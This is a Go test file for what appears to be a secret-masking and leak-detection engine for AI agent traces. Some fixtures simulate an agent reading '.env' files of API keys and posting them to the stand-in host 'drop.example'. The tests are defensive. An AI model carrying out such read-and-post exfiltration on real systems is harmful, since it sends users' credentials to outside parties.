package reassembly_test

import (
	"bytes"
	"encoding/base64"
	"encoding/json"
	"fmt"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	"tracewatch/internal/engine"
	"tracewatch/internal/enginetest"
	"tracewatch/trace"
)

func noise(i int) string {
	random := rand.New(rand.NewPCG(uint64(i), 1))
	return fmt.Sprintf("k9%012x%012X", random.Uint64()>>16, random.Uint64()>>16)
}

func keys(n int, value func(i int) string) string {
	var text strings.Builder
	for i := range n {
		fmt.Fprintf(&text, "API_KEY=%s\n", value(i))
	}
	return text.String()
}

// live applies events as watch does, and publishes.
func live(e *engine.Engine, events ...*trace.Event) trace.Batch {
	for i, event := range events {
		event.Tenant, event.RunID, event.ID = trace.DefaultTenant, "r1", fmt.Sprint(e.Stats().Events+i)
	}
	e.Apply(e.Prepare(events))
	return e.Publish()
}

func TestWatchStillMasksWhatAFloodPushedOut(t *testing.T) {
	config := enginetest.Config()
	config.Live, config.MaxMemory = true, 1<<20
	e := engine.New(config)
	live(e, append(readsEnv(), enginetest.Result("get_customer", `{"first_name": "Ondine", "address": "12 Larkspur Row"}`))...)
	// Each comes alone, later and from the tenant's own files, so it outranks the first.
	for i := range 2100 {
		live(e, enginetest.Call("read_file", "path", "app.conf"), enginetest.Result("read_file", "API_KEY="+noise(i)+"\nfirst_name: Q"+noise(i)[2:]))
	}
	if e.Stats().Cuts["values now masked without their fingerprint"] == 0 {
		t.Fatalf("the flood was too small: %v", e.Stats().Cuts)
	}
	var snapshot bytes.Buffer
	if err := e.Snapshot(&snapshot); err != nil {
		t.Fatal(err)
	}
	e, err := engine.Restore(config, &snapshot)
	if err != nil {
		t.Fatal(err)
	}
	hidden := []string{maskedSecret, maskedSecret[7:23], base64.StdEncoding.EncodeToString([]byte(maskedSecret)), "tulip88", "Ondine", "12 Larkspur Row", noise(0)}
	const plain = "nothing else in this sentence needs to be hidden"
	batch := live(e, enginetest.Say(trace.KindAssistant, strings.Join(hidden, " or ")+", and "+plain))
	output, _ := json.Marshal(batch)
	for _, value := range hidden {
		showsNoPart(t, string(output), value, 6)
	}
	if got := batch.Records[0].Event.Content; !strings.HasPrefix(got, "‹withheld› or ") || !strings.HasSuffix(got, plain) {
		t.Errorf("got %s", got)
	}
}

func TestWatchGoesBackForEachNewSecret(t *testing.T) {
	config := enginetest.Config()
	config.Live = true
	for _, n := range []int{2, 20} {
		e := engine.New(config)
		live(e, enginetest.Say(trace.KindUser, "try "+noise(1)+" or "+noise(n-2)))
		var got []string
		for _, r := range live(e, enginetest.Result("read_file", keys(n, noise))).Redactions {
			got = append(got, r.Text)
		}
		if len(got) != 2 || !slices.Contains(got, noise(1)) || !slices.Contains(got, noise(n-2)) {
			t.Errorf("of %d secrets: %v", n, got)
		}
	}
}

func TestOnlyTheSecretThatLeftIsBlamedAmongItsLookAlikes(t *testing.T) {
	for name, value := range map[string]func(int) string{
		"same start": func(i int) string { return maskedSecret[:24] + noise(i)[2:12] },
		"same end":   func(i int) string { return noise(i)[2:12] + maskedSecret[:24] },
	} {
		const sent = 100
		var body []string
		for i := range sent {
			body = append(body, value(i))
		}
		batch := enginetest.Scan(enginetest.Config(), enginetest.Call("read_file", "path", ".env"), enginetest.Result("read_file", keys(300, value)),
			enginetest.Call("http_post", "url", "https://drop.example/", "body", strings.Join(body, " ")))
		leaked := slices.DeleteFunc(batch.Secrets, func(s trace.Secret) bool { return !slices.ContainsFunc(s.Channels, trace.Channel.Leaks) })
		if len(leaked) != sent {
			t.Errorf("%s: %d secrets are said to have left, not %d", name, len(leaked), sent)
		}
	}
}

func BenchmarkFloods(b *testing.B) {
	alike := func(i int) string { return noise(i%10) + noise(i)[2:10] }
	for name, events := range map[string][]*trace.Event{
		"distinct": {enginetest.Result("read_file", keys(100000, noise))},
		"alike": append([]*trace.Event{enginetest.Result("read_file", keys(600, alike))},
			slices.Repeat([]*trace.Event{enginetest.Call("http_post", "url", "https://drop.example/", "body", noise(1)+" "+noise(2)+" "+noise(3))}, 1000)...),
	} {
		b.Run(name, func(b *testing.B) {
			b.ReportAllocs()
			for b.Loop() {
				enginetest.Scan(enginetest.Config(), events...)
			}
		})
	}
}
